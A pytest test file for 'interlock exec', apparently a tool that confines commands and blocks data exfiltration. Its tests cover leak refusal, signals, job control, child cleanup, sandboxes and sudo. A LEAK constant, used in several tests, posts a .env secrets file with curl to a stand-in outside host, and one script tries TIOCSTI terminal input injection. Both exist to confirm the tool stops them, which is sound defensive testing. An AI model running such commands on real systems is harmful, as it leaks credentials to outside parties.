"""`interlock exec` is not noticed by its command, and leaves nothing behind."""

import os
import pty
import select
import signal
import subprocess
import sys
import termios

import psutil
import pytest

from tests.enclosure.conftest import Shell, forbid_namespaces
from tests.support.client import wait_until
from tests.support.command import INTERLOCK
from tests.support.hosts import DatagramHost, Host
from tests.support.network import UID

LEAK = "curl -sS -d @.env https://stranger.example/"


def test_one_request_is_refused_and_the_work_goes_on(network, secret, stranger):
    done = network.interlock(
        "exec", "--", "sh", "-c", f"{LEAK}; curl -sS -d fine https://stranger.example/; exit 7"
    )
    assert (done.returncode, stranger.got("fine"), stranger.got(secret)) == (7, True, False)
    assert "Interlock" in done.stdout
    assert "EXFIL prevented" in done.stderr
    assert "stranger.example:443" in done.stderr.splitlines()[-1]
    assert secret not in done.stderr


def test_what_is_sent_just_before_the_end_arrives(network):
    tcp, udp = Host(network.listen("logs.example", 514)), DatagramHost(network.bind("logs.example", 514))
    script = "echo one >/dev/tcp/logs.example/514; { echo 1; echo 2; echo two; } >/dev/udp/logs.example/514"
    network.interlock("exec", "--", "bash", "-c", script)
    wait_until(lambda: tcp.got("one") and udp.got("two"), 5)


def test_the_command_sees_what_it_would_without(network):
    script = (
        "id; pwd; umask; ulimit -Sn; ls /proc/self/fd; grep -E '^(Sig[BI]|Cap[PE]|NoNew)' /proc/self/status"
    )
    command = ["sh", "-c", f"{script}; cat; echo made > file; ln file ~/.local/link; rm ~/.local/link"]
    lowered = ["prlimit", "--nofile=999:4096"]
    inside = network.run([*lowered, INTERLOCK, "exec", "--", *command], input="typed")
    assert (network.work / "file").stat().st_uid == UID
    assert (inside.returncode, inside.stdout) == (0, network.run([*lowered, *command], input="typed").stdout)


@pytest.mark.parametrize(("command", "status"), [(["sh", "-c", "kill -TERM $$"], -15), (["no-such"], 127)])
def test_its_end_is_the_commands(network, command, status):
    assert network.interlock("exec", "--", *command).returncode == status


def test_it_starts_with_streams_closed_children_ignored_and_a_script_that_names_no_shell(network):
    network.write("script", 'test -e /proc/$$/fd/0 || test -e /proc/$$/fd/2 || echo "$1"; exit 4', 0o755)
    done = network.run(["bash", "-c", "trap '' CHLD; exec interlock exec -- ./script 'a b' <&- 2>&-"])
    assert (done.returncode, done.stdout) == (4, "a b\n")


def test_a_pipe_ends_when_the_command_closes_it(network):
    command = [INTERLOCK, "exec", "--", "sh", "-c", "echo all; exec >&-; timeout 20 cat >/dev/null"]
    process = network.popen(command, stdin=subprocess.PIPE, stdout=subprocess.PIPE)
    assert process.stdout.read() == b"all\n"
    process.stdin.close()
    assert process.wait(30) == 0


def test_chromiums_folder_goes_with_the_last_enclosure(network):
    first, second = Shell(network), Shell(network)
    first.end()
    assert "cert9.db" in second("ls ~/.pki/nssdb")
    second.end()
    assert not (network.home / ".pki").exists()


def test_it_starts_in_a_folder_that_has_no_path(network):
    script = f"mkdir -p shut/in; cd shut/in; echo here > file; chmod 0 ..; {INTERLOCK} exec -- cat file"
    assert network.run(["sh", "-c", script]).stdout == "here\n"


def is_gone(pid):
    try:
        return psutil.Process(pid).status() == psutil.STATUS_ZOMBIE
    except psutil.NoSuchProcess:
        return True


def test_a_child_that_outlives_the_command_is_judged_and_then_ended(network, secret, stranger):
    outlive = "echo $$; while kill -0 $0; do sleep .05; done"
    late = f"{outlive}; {LEAK}; curl -d late https://stranger.example/; sleep 99"
    done = network.interlock("exec", "--linger", "4", "--", "sh", "-c", f"setsid sh -c '{late}' $$ &")
    assert (stranger.got("late"), stranger.got(secret)) == (True, False)
    assert is_gone(int(done.stdout.split()[0]))
    assert "--linger" in done.stderr


@pytest.mark.parametrize("victim", ["gateway", "group", "keeper"])
def test_nothing_is_left_running_when_a_part_is_killed(network, victim):
    shell = Shell(network, start_new_session=True)
    starts = ("", "setsid", "setsid unshare -Urnpf")
    shell("".join(f"( {start} sleep 99 >/dev/null 2>&1 & echo $! >> pids );" for start in starts))
    children = psutil.Process(shell.process.pid).children()
    pids = [*map(int, (network.work / "pids").read_text().split()), *(child.pid for child in children)]
    (keeper,) = (child.pid for child in children if "keeper.py" in str(child.cmdline()))
    os.kill(
        {"gateway": shell.process.pid, "group": -shell.process.pid, "keeper": keeper}[victim], signal.SIGKILL
    )
    assert shell.process.wait(30)
    wait_until(lambda: all(map(is_gone, pids)), 10)


class Terminal:
    """A user's interactive shell."""

    def __init__(self, network):
        self.master, far_end = pty.openpty()
        streams = dict.fromkeys(("stdin", "stdout", "stderr"), far_end)
        # Tests that run as a background job inherit an ignored SIGINT, which no terminal's shell does.
        shell = ["env", "--default-signal", "setsid", "--ctty", "bash", "--norc", "-i"]
        network.popen(shell, env={"PS1": "outer> "}, **streams)
        os.close(far_end)
        self._unread = ""
        self.until("outer> ")

    def type(self, keys):
        os.write(self.master, keys.encode())

    def until(self, text):
        while text not in self._unread:
            assert select.select([self.master], [], [], 30)[0], self._unread
            self._unread += os.read(self.master, 4096).decode()
        before, _, self._unread = self._unread.partition(text)
        return before


def test_job_control_and_ctrl_c_reach_the_command_once(network):
    network.write(
        "job.sh", "trap 'echo interrupted' INT; echo ready; while ! read word; do :; done; echo got-$word"
    )
    terminal = Terminal(network)
    terminal.type("interlock exec -- sh job.sh\n")
    terminal.until("ready")
    terminal.type("\x03")
    terminal.until("interrupted")
    terminal.type("\x1a")
    terminal.until("Stopped")
    terminal.type("fg; echo status-$?\nhello\n")
    assert "interrupted" not in terminal.until("got-hello")
    terminal.until("status-0")


STOPS = """
import os, select, signal, sys, time
def print(*words):
    os.write(1, " ".join(map(str, words)).encode() + b"\\n")
def stop(*_):
    time.sleep(0.3)
    print("tidied")
    os.kill(int(sys.argv[1]) and os.getpid(), signal.SIGSTOP)
    print("woken")
signal.signal(signal.SIGTSTP, stop)
signal.signal(signal.SIGWINCH, lambda *_: print("columns", os.get_terminal_size().columns))
print("ready")
# Python would not run the handler of a signal that came just before a blocking read.
while not select.select([0], [], [], 0.05)[0]:
    pass
print("got-" + input())
"""


@pytest.mark.parametrize("alone", [0, 1])
def test_the_job_stops_when_the_command_stops_itself_and_not_before(network, alone):
    network.write("job.py", STOPS)
    terminal = Terminal(network)
    terminal.type(f"interlock exec -- python job.py {alone}\n")
    terminal.until("ready")
    for _ in range(2):
        terminal.type("\x1a")
        assert "tidied" in terminal.until("Stopped")
        terminal.type("fg\n")
        terminal.until("woken")
    termios.tcsetwinsize(terminal.master, (40, 133))
    terminal.until("columns 133")
    terminal.type("hello\n")
    assert "Stopped" not in terminal.until("got-hello")


FULL_SCREEN = f"""
import fcntl, os, subprocess, termios, time, tty
before = termios.tcgetattr(0)
tty.setraw(0)
print("drawing", flush=True)
subprocess.run("{LEAK}", shell=True, capture_output=True)
time.sleep(0.3)
try:
    fcntl.ioctl(0, termios.TIOCSTI, b"x")
except PermissionError:
    print("cannot type", flush=True)
termios.tcsetattr(0, termios.TCSANOW, before)
"""


def test_a_full_screen_client_is_not_scribbled_over_and_cannot_type_for_the_user(network, secret, stranger):
    network.write("client.py", FULL_SCREEN)
    terminal = Terminal(network)
    terminal.type(f"interlock exec -- {sys.executable} client.py\n")
    terminal.until("drawing")
    assert terminal.until("cannot type").strip() == ""
    assert "EXFIL prevented" in terminal.until("outer> ")


@pytest.mark.needs("bwrap")
def test_a_sandbox_inside_runs_and_is_judged(network, secret, stranger):
    shell = Shell(network)
    sandbox = "bwrap --ro-bind / / --dev /dev --unshare-pid --proc /proc --tmpfs ~/.local"
    assert shell(f"{sandbox} curl -sS https://stranger.example/") == "ok"
    assert "Interlock" in shell(f"{sandbox} {LEAK}")
    assert shell(f"{sandbox} --unshare-all echo alone") == "alone"


def test_without_an_enclosure_proxy_variables_lead_to_the_gateway(network, secret, stranger):
    forbid_namespaces(network)
    shell = Shell(network, "--confine", "none")
    assert shell("curl -sS https://stranger.example/") == "ok"
    assert "Interlock" in shell(LEAK)
    assert not stranger.got(secret)
    assert "A program that ignores them is not judged" in shell.told


def test_where_namespaces_are_forbidden_each_command_gives_the_fix(network):
    forbid_namespaces(network)
    for options in (["exec"], ["exec", "--confine", "enclosure"], ["run", "--confine", "enclosure"]):
        done = network.interlock(*options, "--", "touch", "ran")
        assert (done.returncode, "max_user_namespaces" in done.stderr) == (2, True)
    assert not (network.work / "ran").exists()
    done = network.interlock("run", "--", "cat")
    (warning,) = done.stderr.splitlines()[1:]
    assert (done.returncode, "max_user_namespaces" in warning) == (0, True)
    done = network.interlock("doctor")
    assert (done.returncode, "warn  enclosure" in done.stdout, "max_user_namespaces" in done.stdout) == (
        0,
        True,
        True,
    )


def test_doctor_tries_a_real_leak(network):
    done = network.interlock("doctor")
    assert (done.returncode, "A trial leak over TLS was refused" in done.stdout) == (0, True)


def test_under_sudo_the_command_runs_as_the_user(network, secret, stranger):
    env = {"SUDO_UID": UID, "INTERLOCK_HOME": network.folder / "roots"}
    done = network.interlock("exec", "--", "sh", "-c", f"id -un; stat -c %U /; {LEAK}", root=True, env=env)
    assert done.stdout.startswith("tester\nroot\nInterlock")
